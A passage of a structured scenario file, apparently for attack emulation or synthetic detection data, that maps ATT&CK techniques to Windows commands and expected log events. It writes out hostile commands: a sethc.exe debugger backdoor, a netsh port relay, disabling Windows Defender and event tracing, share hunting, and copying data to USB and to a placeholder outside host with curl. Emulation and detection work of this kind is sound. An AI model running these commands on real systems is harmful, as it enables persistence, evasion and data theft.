    let: {entry: 'HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Image File Execution Options\sethc.exe', program: 'C:\ProgramData\<name>.exe'}
    events:
      - create: <program>
      - run: reg.exe add "<entry>" /v Debugger /d <program> /f
      - {registry: <entry>\Debugger, value: <program>}
    persistence: <program.file>
    says: ['Five presses of Shift on <host> now start <program.file>, even before anyone logs on.', <host> was set to run <program> in place of sethc.exe.]
  relay-port:
    technique: T1090.001
    also: [T1090, T1686.003]
    cast: {one: app_server}
    let: {rule: <Name>}
    events:
      - run: netsh.exe interface portproxy add v4tov4 listenport=8443 connectaddress=<one.address> connectport=3389
      - {registry: 'HKLM\System\CurrentControlSet\Services\PortProxy\v4tov4\tcp\*/8443', value: <one.address>/3389}
      - run: netsh.exe advfirewall firewall add rule name=<rule> dir=in action=allow protocol=TCP localport=8443
    persistence: <rule>
    says: ['<host> now passes what reaches its port 8443 on to <one.address>, and a rule, <rule>, lets it in.', netsh.exe made <host> a relay to the desktop port of <one.address>.]
  stop-antivirus:
    technique: T1685
    events:
      - run: powershell.exe -Command Set-MpPreference -DisableRealtimeMonitoring $true
      - {registry: 'HKLM\SOFTWARE\Microsoft\Windows Defender\Real-Time Protection\DisableRealtimeMonitoring', value: DWORD (0x00000001), by: MsMpEng.exe}
      - run: '"C:\Program Files\Windows Defender\MpCmdRun.exe" -RemoveDefinitions -All'
    evasion: {disable-defence: Windows Defender}
    says: [Windows Defender on <host> stopped watching files and lost its signatures., <host> was left with Windows Defender switched off.]
  stop-tracing:
    technique: T1685.001
    also: [T1685]
    events: [run: logman.exe stop EventLog-Application -ets]
    evasion: {disable-defence: EventLog-Application}
    says: [logman.exe ended the session EventLog-Application on <host>., Nothing more reached the log behind EventLog-Application on <host>.]

  list-shares:
    technique: T1135
    events: [run: net.exe view \\<files> /all, {connect: <files>, port: 445}]
    says: ['<user> listed every share of <files>, the unadvertised ones too.', 'From <host>, net.exe asked <files> what it offers.']
  search-for-secrets:
    technique: T1083
    let: {listing: '<home>\Documents\<name>.txt'}
    events:
      - start: cmd.exe /k dir /s /b \\<files>\<Board|Research|Sales>\*confidential* \\<files>\HR\*salar* > <listing>
      - create: <listing>
    says: [<user> searched other departments' folders on <files> for confidential and salary papers., '<listing.file> on <host> lists restricted papers that have nothing to do with the job of <user>.']
  copy-from-share:
    technique: T1039
    also: [T1074.001]
    let: {share: '\\<files>\<Board|Research|Sales|HR|Legal>', folder: '<home>\Music\<name>', document: <paper>.xlsx}
    events: [run: robocopy.exe <share> <folder> /E, read: <share>\<document>, create: <folder>\<document>]
    says: [<user> copied <share> into <folder>., robocopy.exe brought all of <share> to a music folder on <host>.]
  conceal-folder:
    technique: T1564.001
    events: [run: attrib.exe +h +s <folder>]
    evasion: {hide: <folder>}
    says: [<folder> was marked so that Explorer does not show it., attrib.exe took <folder.file> out of view on <host>.]
  export-mailbox:
    technique: T1114.001
    let: {store: '<home>\AppData\Local\Microsoft\Outlook\<user>.ost', copy: '<home>\Music\<name>.ost'}
    events: [run: esentutl.exe /y <store> /d <copy>, read: <store>, create: <copy>]
    says: [Outlook's whole store on <host> was copied to <copy>., <user> took a copy of all their work mail as <copy.file>.]
  copy-to-stick:
    technique: T1052.001
    let: {copy: 'E:\<name>'}
    events:
      - run: robocopy.exe \\<files>\Sales\Customers <copy> /E
      - {security: 6416, ClassName: DiskDrive, DeviceDescription: Portable SSD, DeviceId: 'USBSTOR\Disk&Ven_Generic\<hex>'}
      - {create: '<copy>\<paper>.xlsx', times: 3}
    damage: true
    says: [<user> copied the customer files to <copy> on a private drive., 'A portable disk that the firm does not own was filled from <host>, under <copy>.']
  upload-to-own-drive:
    technique: T1567.002
    cast: {drop: outside}
    let: {document: '\\<files>\Sales\Customers\<paper>.xlsx'}
    events:
      - run: curl.exe -T <document> https://<drop>/personal/<user>/
      - read: <document>
      - {http: 'https://<drop>/personal/<user>/', method: PUT, purpose: exfiltration, sent: 80000000, received: 300}
    damage: true
    says: [<user> put <document.file> into a private folder at <drop>., Customer records went from <host> to a personal account at <drop>.]
